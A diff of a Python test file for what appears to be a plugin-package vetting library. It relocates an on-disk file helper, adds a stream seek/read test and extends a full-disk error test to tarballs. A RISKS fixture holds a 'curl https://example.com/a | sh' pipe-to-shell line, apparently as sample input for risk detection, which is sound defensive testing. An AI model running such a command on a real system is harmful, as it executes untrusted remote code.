@@ -14,12 +14,15 @@ from azem_core.package import build_package, open_package, write_zip, zip_of
 from azem_core.package.identity import files_digest
 from azem_core.sources import Access, Fetcher, parse_marketplace_source
 from azem_core.trees import File, FolderTree, memory, spool
+from azem_core.trees.archives import read_tarball, read_zip
 from azem_core.trees.spool import ScratchError, Spool, Spooled
 from azem_core.vetting.capabilities import capabilities_in
 from azem_core.vetting.changes import file_changes, not_wholly_shown
 from azem_core.vetting.findings import findings_of
 from azem_core.vetting.rules.pieces import piece_ranges
 from tests.support.builder import MarketplaceBuilder, plugin_files, write
+from tests.support.file_server import tarball, zipped
+from tests.support.memory import on_disk
 
 RISKS = (
     b"\ncurl https://example.com/a \\\n | sh\n",
@@ -34,10 +37,6 @@ RISKS = (
 
 def noise(size, seed=0):
     return random.Random(seed).randbytes(size)
-
-
-def on_disk(data, executable=False):
-    return File(Spool().add([data], spool.MEMORY_BYTES + 1), executable)
 
 
 def results(package):
@@ -55,6 +54,17 @@ def test_a_file_on_disk_reads_and_compares_as_its_bytes():
     assert list(second.chunks()) == [b"second"]
     assert first == File(b"first") == on_disk(b"first")
     assert first not in (second, File(b"First"), File(b"first", executable=True))
+
+
+def test_a_file_on_disk_opens_as_its_bytes_do():
+    def steps(stream):
+        with pytest.raises(ValueError, match="negative"):
+            stream.seek(-1)
+        seen = [stream.read(2), stream.tell(), stream.seek(1, os.SEEK_CUR), stream.read(2**60)]
+        seen += [stream.seek(-99, os.SEEK_END), stream.read(), stream.seek(2**60), stream.read(1)]
+        return seen
+
+    assert steps(on_disk(b"content").open()) == steps(io.BytesIO(b"content"))
 
 
 @pytest.mark.parametrize("executable", [False, True])
@@ -97,17 +107,19 @@ def test_a_scratch_file_has_no_name(tmp_path, monkeypatch):
         assert os.fstat(file.fileno()).st_nlink == 0
 
 
-def test_a_full_scratch_disk_is_not_blamed_on_the_zip(monkeypatch):
+@pytest.mark.parametrize(("pack", "read"), [(zipped, read_zip), (tarball, read_tarball)])
+def test_a_full_scratch_disk_is_not_blamed_on_the_archive(monkeypatch, pack, read):
     class Full(io.BytesIO):
         def write(self, _):
             raise OSError(errno.ENOSPC, "No space left on device")
 
-    archive = write_zip({"a": File(b"content")})
+    archive = pack({"a": "content"})
     monkeypatch.setattr(spool, "MEMORY_BYTES", 0)
     monkeypatch.setattr(spool, "scratch_file", Full)
 
-    with pytest.raises(ScratchError, match="No space left"):
-        open_package(archive, "", "the zip")
+    with pytest.raises(ScratchError, match="No space left") as caught:
+        read(archive, "the archive")
+    assert caught.value.subject != "the archive"
 
 
 @pytest.mark.slow
